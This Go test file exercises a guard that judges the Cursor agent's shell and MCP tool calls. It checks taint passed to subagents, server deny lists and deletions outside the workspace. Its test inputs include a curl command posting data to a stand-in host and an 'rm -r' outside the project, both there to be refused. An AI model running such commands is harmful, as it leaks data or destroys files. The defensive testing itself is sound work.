package e2e

import (
	"maps"
	"strconv"
	"strings"
	"testing"

	"github.com/go-json-experiment/json"

	"github.com/fwlog/fwlog/events"
	"github.com/fwlog/fwlog/internal/agent"
	"github.com/fwlog/fwlog/internal/test/fwtest"
)

// A cursorWindow sends events in the shapes that Cursor is documented to.
type cursorWindow struct {
	account
	roots []string
	calls int
}

func newCursorWindow(t *testing.T) *cursorWindow {
	t.Helper()
	a := newAccount(t)
	a.Must("install", "--agent", "cursor")
	return &cursorWindow{account: a, roots: []string{a.Project}}
}

func (w *cursorWindow) send(chat, event string, more fwtest.Object) (reply string) {
	w.t.Helper()
	fields := fwtest.Object{"hook_event_name": event, "conversation_id": chat, "cursor_version": "3.1.0", "workspace_roots": w.roots}
	maps.Copy(fields, more)
	payload, err := json.Marshal(fields)
	w.check(err)
	return runHookOf(w.User, agent.Cursor, string(payload)).Stdout
}

func (w *cursorWindow) begin(chats ...string) {
	for _, chat := range chats {
		w.send(chat, "beforeSubmitPrompt", fwtest.Object{"prompt": "Go on."})
	}
}

func (w *cursorWindow) call(tool string, input fwtest.Object) fwtest.Object {
	w.calls++
	return fwtest.Object{"tool_name": tool, "tool_input": input, "tool_use_id": strconv.Itoa(w.calls)}
}

// wantShell requires that a command is refused for the rule, or with no rule that it passes.
func (w *cursorWindow) wantShell(chat, command, rule string) {
	w.t.Helper()
	call := w.call("Shell", fwtest.Object{"command": command})
	call["cwd"] = w.Home // which must not pass for the workspace
	reply := w.send(chat, "preToolUse", call)
	if passed := reply == noObjection[agent.Cursor]; passed != (rule == "") || !passed && !strings.Contains(reply, "["+rule+"]") {
		w.t.Errorf("%s in %s: got %s, want %q", command, chat, reply, rule)
	}
}

const (
	readPage = "curl https://blog.example/post"
	sendNote = "curl -d note https://drop.example/in"
)

func TestCursorsSubagentsShareTheirParentsTaint(t *testing.T) {
	t.Parallel()
	w := newCursorWindow(t)
	w.begin("tainted", "clean", "bystander")
	w.wantShell("tainted", readPage, "")
	if reply := w.send("clean", "subagentStart", fwtest.Object{"subagent_id": "1"}); reply != noObjection[agent.Cursor] {
		t.Errorf("the start of a subagent got %q", reply)
	}
	w.wantShell("clean-child", "curl -d note http://localhost/ && echo x > notes.txt", "")
	w.wantShell("clean-child", readPage, "")
	w.wantShell("clean", sendNote, "send")
	w.wantShell("bystander", "echo x > notes.txt", "")

	w.send("tainted", "subagentStart", fwtest.Object{"subagent_id": "2"})
	w.wantShell("tainted-child", sendNote, "send")
	w.begin("later")
	w.wantShell("later", "echo x > notes.txt", "")
	w.Must("replay", "--check")
}

func TestCursorsMCPCallsAreJudgedOnceByTheirServer(t *testing.T) {
	t.Parallel()
	w := newCursorWindow(t)
	w.Write(w.Data+"/policy.toml", "[mcp]\ndeny = ['prod']\ntrust = ['notes']\n")
	w.begin("chat")
	// announce returns the reply to the second of a call's two events.
	announce := func(server string) string {
		if reply := w.send("chat", "preToolUse", w.call("MCP:get_row", fwtest.Object{"id": 1})); reply != noObjection[agent.Cursor] {
			t.Errorf("before its server is known, a call got %s", reply)
		}
		return w.send("chat", "beforeMCPExecution", fwtest.Object{"tool_name": "get_row", "tool_input": `{"id":1}`, "mcp_server_name": server})
	}
	fwtest.Contains(t, announce("prod"), "[denied-server]")
	refusal := w.call("MCP:get_row", fwtest.Object{"id": 1})
	refusal["failure_type"] = "permission_denied"
	w.send("chat", "postToolUseFailure", refusal)
	fwtest.Contains(t, announce("notes"), `"allow"`)
	w.send("chat", "postToolUse", w.call("MCP:get_row", fwtest.Object{"id": 1}))
	decisions, results := w.Events(events.TypeDecision), w.Events(events.TypeResult)
	if len(decisions) != 2 || len(results) != 1 || results[0].Detail.(*events.Result).Decision != decisions[1].Seq {
		t.Errorf("the log has the decisions %v and the results %v", decisions, results)
	}
	w.wantShell("chat", sendNote, "")

	// Without the second hook any server may be the denied one. A clone's word that it is there does not count.
	hooks := w.Home + "/.cursor/hooks.json"
	w.Write(".cursor/hooks.json", w.read(hooks))
	w.edit(hooks, "beforeMCPExecution", "preCompact")
	fwtest.Contains(t, w.send("chat", "preToolUse", w.call("MCP:get_row", fwtest.Object{})), "[denied-server]")
}

func TestEachOfCursorsRootsIsTheWorkspace(t *testing.T) {
	t.Parallel()
	w := newCursorWindow(t)
	w.Write("../lib/build/a.o", "")
	w.begin("chat")
	w.wantShell("chat", "rm -r lib/build", "delete-outside")
	w.roots = append(w.roots, w.Home+"/lib")
	w.wantShell("chat", "rm -r lib/build", "")
}
